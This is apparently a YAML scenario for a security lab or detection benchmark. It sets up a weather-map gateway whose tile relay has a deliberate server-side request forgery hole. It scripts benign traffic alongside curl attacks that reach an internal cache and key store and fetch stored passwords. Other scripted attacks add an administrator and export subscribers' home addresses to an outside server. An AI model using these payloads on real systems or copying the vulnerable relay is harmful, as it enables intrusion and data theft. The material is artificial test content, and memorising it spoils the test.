title: A weather map whose tile relay calls any address that the client names
weakness: server-side request forgery
cwe: 918
closed_by: The relay calls only the tile provider, and answers any other address with a blank tile.
split: train
needs: {python3: python3, redis-server: redis-server}
networks:
  outside: {public: true, reaches: [outside, edge]}
  edge: {}
  inside: {}
values:
  relay: "/@{pick('relay', 'tileproxy', 'layer')}"
  header: "@{pick('X-Source-Url', 'X-Layer-Origin', 'X-Upstream')}"
  store: "@{pick('v1/secrets', 'kv/private', 'internal/credentials')}"
  secret: "@{hex(24)}"
  subscriber: "@{person()}"
  layers: "rain wind cloud frost"
hosts:
  gateway:
    network: edge
    files:
      /srv/map/index.html: "<h1>@{organisation} weather map</h1>\n"
    services:
      http:
        server: nginx
        settings:
          root: /srv/map
          http_config: |
            map $http_@{header | lower | replace('-', '_')} $source {
              "~^@{tiles.http.url}/" $http_@{header | lower | replace('-', '_')};
              default @{'$http_' ~ header | lower | replace('-', '_') if weak else '""'};
            }
          config: |
            location = @{relay} {
              if ($source = "") { return 200 "<svg/>\n"; }
              proxy_set_header @{header} "";
              proxy_pass $source;
            }
            location /stations/ { proxy_pass @{stations.api.url}; }
            location /forecast/ { proxy_pass @{model.http.url}/; }
  stations:
    copies: {app/stations.py: /opt/stations.py}
    files:
      /var/lib/stations/readings.csv: "station,celsius,keeper\n@{word()},@{number(2, 25)}.5,@{person()}\n"
      /var/lib/stations/subscribers.csv: "subscriber,phone,home_address\n@{subscriber},555-01@{number(10, 99)},@{number(2, 90)} Mill Lane\n"
    setup: chown -R www-data /var/lib/stations
    services:
      api:
        ports: [5000, 5080]
        start: exec setpriv --reuid=33 --regid=33 --clear-groups python3 /opt/stations.py public @{port}
      upkeep:
        ports: [9090, 9901]
        start: exec setpriv --reuid=33 --regid=33 --clear-groups python3 /opt/stations.py upkeep @{port}
  model:
    traced: false
    files:
      /srv/files/today: '{"outlook":"showers","run_id":"@{hex(24)}"}'
      /srv/files/sources: '{"models":["coastal","upland"],"radars":@{number(3, 9)}}'
    services:
      http: {server: partner}
  keystore:
    traced: false
    files:
      "/srv/files/@{store}/database": '{"user":"forecast","db_password":"@{secret}"}'
      "/srv/files/@{store}/sms-gateway": '{"account":"alerts","private_token":"@{secret}"}'
      /srv/files/admin/inventory: '{"internal_hosts":["@{stations.name}","@{cache.name}","@{model.name}"]}'
      /srv/files/admin/console: "<h1>Key store</h1>\n"
      /srv/files/admin/unseal: "<h1>Key store</h1>\n"
    services:
      http: {server: partner, ports: [8200, 8500]}
  cache:
    traced: false
    services:
      redis:
        ports: [6379]
        start: exec redis-server --port @{port} --protected-mode no --save ''
  tiles:
    network: outside
    traced: false
    files:
      /srv/files/v1/embed.json: '{"public_token":"pk.@{hex(20)}","max_zoom":12}'
    setup: |
      for layer in @{layers}; do
        mkdir -p /srv/files/$layer
        for n in 1 2 3 4 5 6; do echo "<svg><g id=\"$layer-$n\"/></svg>" >/srv/files/$layer/$n.svg; done
      done
    services:
      http: {server: partner}
  rented:
    network: outside
    traced: false
    services:
      http: {server: partner}
housekeeping: [/opt/stations.py]

ordinary:
  open_map:
    run: curl -f '@{gateway.http.url}/@{pick('', '?at=' ~ number(40, 60) ~ '.1,10.' ~ number(1, 99))}'
  old_bookmark:
    weight: 0.3
    run: curl @{gateway.http.url}/@{pick('radar', 'pollen', 'tides')}.html
  forecast:
    run: curl -f @{pick('', '', '-I')} @{gateway.http.url}/forecast/@{pick('today', 'sources')}
  tile:
    look_alike: true
    weight: 2.5
    # The provider has no seventh tile.
    run: >-
      curl @{pick('', '', '-I')} @{gateway.http.url}@{relay}
      -H '@{header}: @{tiles.http.url}/@{pick(layers.split())}/@{number(1, 7)}.svg'
  embed_settings:
    look_alike: true
    run: >-
      curl -f @{gateway.http.url}@{relay} -H '@{header}: @{tiles.http.url}/v1/embed.json'
  readings:
    look_alike: true
    run: curl -f @{gateway.http.url}/stations/readings
  leave_remark:
    look_alike: true
    run: >-
      curl -f @{gateway.http.url}/stations/remark
      -d @{pick('Gauge cleaned; told the admin', 'Hail at 14:10, approx. 5 mm', 'Mast ' ~ number(1, 9) ~ ' is back up') | quote}
  share_bulletin:
    look_alike: true
    weight: 0.6
    run: curl -f @{gateway.http.url}/stations/share -d edition=@{pick('morning', 'evening')}

attacks:
  seek_status:
    summary: Looks for the gateway's own management pages.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "/@{pick('nginx.conf.bak', 'actuator/env', '.htpasswd', 'proxy.php?url=file:///etc/passwd')}"}
    run: curl '@{gateway.http.url}@{path}'
    sign: "@{path}"
  knock_on_cache:
    summary: Has the relay connect to the internal cache, which hangs up.
    tactic: discovery
    technique: T1046
    vary: {url: "@{cache.redis.url}/@{pick('', 'info', 'keys')}"}
    run: &relayed >-
      curl @{gateway.http.url}@{relay} -H '@{header}: @{url}'
    sign: &named "@{url}"
    operation: {relation: NET_CONNECT, shows: ["@{cache.address}:@{cache.redis.port}"]}
  reach_console:
    summary: Has the relay call the key store's console, and asks only for the headers.
    tactic: initial_access
    technique: T1190
    vary: {url: "@{keystore.http.url}/admin/@{pick('console', 'unseal')}"}
    run: >-
      curl -I @{gateway.http.url}@{relay} -H '@{header}: @{url}'
    sign: *named
    operation: &keystore {relation: NET_CONNECT, shows: ["@{keystore.address}:@{keystore.http.port}"]}
  list_hosts:
    summary: Fetches the list of internal hosts.
    tactic: discovery
    technique: T1018
    after: [reach_console]
    vary: {url: "@{keystore.http.url}/admin/inventory@{pick('', '?all=1', '?zone=internal')}"}
    run: *relayed
    sign: *named
    operation: *keystore
    consequence: {relation: NET_SEND, shows: [internal_hosts]}
  fetch_secret:
    summary: Fetches a password from the key store.
    tactic: credential_access
    technique: T1555
    after: [reach_console]
    vary: {url: "@{keystore.http.url}/@{store}/@{pick('database', 'sms-gateway')}"}
    run: *relayed
    sign: *named
    operation: *keystore
    consequence: {relation: NET_SEND, shows: ["@{secret}"]}
  add_operator:
    summary: Calls the upkeep port to add an administrator.
    tactic: persistence
    technique: T1136
    after: [list_hosts]
    vary: {path: "/admin/add-superuser?user=@{person()}"}
    run: &posted >-
      curl -X POST @{gateway.http.url}@{relay} -H '@{header}: @{stations.upkeep.url}@{path}'
    # The path alone, since the upkeep service receives and logs it too.
    sign: "@{path}"
    operation: &upkeep {relation: NET_CONNECT, shows: ["@{stations.address}:@{stations.upkeep.port}"]}
    consequence: {relation: FILE_WRITE, shows: [operators.conf]}
  export_subscribers:
    summary: Calls the upkeep port to send the subscribers' details to a server outside.
    tactic: exfiltration
    technique: T1048.003
    after: [list_hosts]
    vary: {path: "/admin/subscribers/export?to=@{rented.http.url}/@{word()}"}
    run: *posted
    sign: "@{path}"
    operation: *upkeep
    consequence: {relation: NET_SEND, shows: [home_address]}
